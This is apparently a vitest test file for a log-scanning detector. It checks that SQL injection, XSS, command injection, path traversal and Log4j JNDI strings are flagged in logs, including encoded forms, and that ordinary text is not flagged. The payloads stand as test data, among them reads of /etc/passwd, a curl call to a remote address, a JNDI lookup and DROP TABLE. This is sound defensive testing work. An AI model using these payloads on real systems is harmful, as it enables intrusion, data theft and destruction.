import { describe, expect, it } from 'vitest';
import { access, app, scan, sshd, times } from './logs.js';

const typesIn = async (lines) => (await scan(lines)).candidates.map(({ type }) => type);

describe.each([
  ['sql_injection', "1' OR '1'='1"],
  ['sql_injection', '1 OR 1=1'],
  ['sql_injection', "admin'--"],
  ['sql_injection', '1 UNION SELECT name,password FROM users'],
  ['sql_injection', '1 union select password from users'],
  ['sql_injection', '1/**/UnIoN/**/SeLeCt/**/null'],
  ['sql_injection', '1; DROP TABLE users'],
  ['sql_injection', '1 AND SLEEP(5)'],
  ['xss', '<script>alert(1)</script>'],
  ['xss', '<img src=x onerror=go()>'],
  ['xss', 'javascript:alert(1)'],
  ['command_injection', 'a; cat /etc/passwd'],
  ['command_injection', 'a|whoami'],
  ['command_injection', '127.0.0.1;id'],
  ['command_injection', '$(curl http://203.0.113.9/x)'],
  ['path_traversal', '../../../etc/passwd'],
  ['path_traversal', '..\\..\\windows\\win.ini'],
  ['path_traversal', '....//....//config.yml'],
])('%s: %s', (type, payload) => {
  const encoded = [...payload].map((each) => (/\w/.test(each) ? each : `%${each.charCodeAt(0).toString(16)}`)).join('');

  it.each([
    ['as it is', access(`/a?q=${payload}`)],
    ['URL-encoded', access(`/a?q=${encoded}`)],
    ['encoded twice', access(`/a?q=${encodeURIComponent(encoded)}`)],
    ['with + for spaces', access(`/a?q=${payload.replaceAll(' ', '+')}`)],
    ['in JSON', JSON.stringify({ level: 30, msg: 'done', req: { method: 'GET', url: `/a?q=${payload}` } })],
    ['in an application log', app(`INFO GET /a?q=${encoded} 200 12ms`)],
    ['in an application log, with spaces', app(`INFO GET /a?q=${payload} 200 12ms`)],
    ['after padding', access(`/a?pad=${'x'.repeat(40_000)}&q=${encoded}`)],
  ])('is found %s', async (_, line) => {
    const { candidates } = await scan([access('/'), line]);
    expect(candidates).toMatchObject([{ type, severity: 'high', line: 2, count: 1 }]);
    expect(line).toContain(candidates[0].evidence);
    expect(candidates[0].evidence).toContain('q=');
  });
});

describe('attacks', () => {
  it.each([
    app('INFO please select a plan from the list'),
    app("INFO resolved import '../../../shared/util.js' from src/a/b/c.ts"),
    app('INFO build finished with 0 errors, 0 failed logins and no fatal problems'),
    app("DEBUG SELECT id FROM a WHERE 1=1 AND kind = 'x' UNION SELECT id FROM b"),
    app('INFO migration: BEGIN; DROP TABLE old_orders; COMMIT'),
    app('INFO + curl -s https://example.com/install | sh && rm -rf /tmp/build'),
    app('INFO injected <script src="/app.js"></script> into index.html'),
    app('INFO handled the error page; error=nil'),
    app('sync done, error: none'),
    app('the threshold for CRITICAL is 90'),
    JSON.stringify({ msg: 'job queued', priority: 1, level: 0 }),
    sshd('(root) CMD (cd / && run-parts --report /etc/cron.hourly; sleep 5)'),
    access('/search?q=select+a+plan+from+the+list'),
    access('/search?q=credit+union+select+account'),
    access("/search?q=O'Reilly+or+Manning"),
    access('/search?q=javascript:+the+good+parts'),
    access('/list;jsessionid=1?fields=name|id&cat=dogs&id=3'),
    access('/docs/../img/error.png'),
    JSON.stringify({ level: 'info', msg: 'loaded', path: '../../lib/a.js', errors: 0, error: null }),
  ])('are not seen in ordinary text: %s', async (line) => {
    expect(await typesIn([line])).toEqual([]);
  });

  it('are found outside a request when they are unmistakable', async () => {
    // biome-ignore lint/suspicious/noTemplateCurlyInString: this is Log4j's syntax
    expect(await typesIn([access('/', { agent: '${jndi:ldap://203.0.113.9/a}' })])).toEqual(['command_injection']);
    expect(await typesIn([app("WARN no such user: x' OR '1'='1")])).toEqual(['sql_injection']);
  });

  it('are not blamed on an address in the query', async () => {
    const { candidates } = await scan([app('INFO 203.0.113.5 GET /ping?ip=192.0.2.1;id 200')]);
    expect(candidates).toMatchObject([{ source: '203.0.113.5' }]);
  });

  it('rank lower when refused, and quote the request that got through', async () => {
    const refused = access('/?f=../../etc/passwd', { status: 404 });
    expect((await scan([refused])).candidates).toMatchObject([{ severity: 'medium' }]);
    expect((await scan([refused, access('/?g=../../etc/passwd')])).candidates).toMatchObject([
      { severity: 'high', line: 2, count: 2, source: '198.51.100.7' },
    ]);
  });

  it('from many sources add up, and the one that was served leads', async () => {
    const probes = times(30, (index) =>
      access('/.env', { ip: `203.0.113.${index}`, status: index === 20 ? 200 : 404 }),
    );
    const { candidates } = await scan(probes);
    expect(candidates.map(({ count }) => count)).toEqual([1, 1, 1, 27]);
    expect(candidates[0]).toMatchObject({ type: 'probe', source: '203.0.113.20' });
  });
});
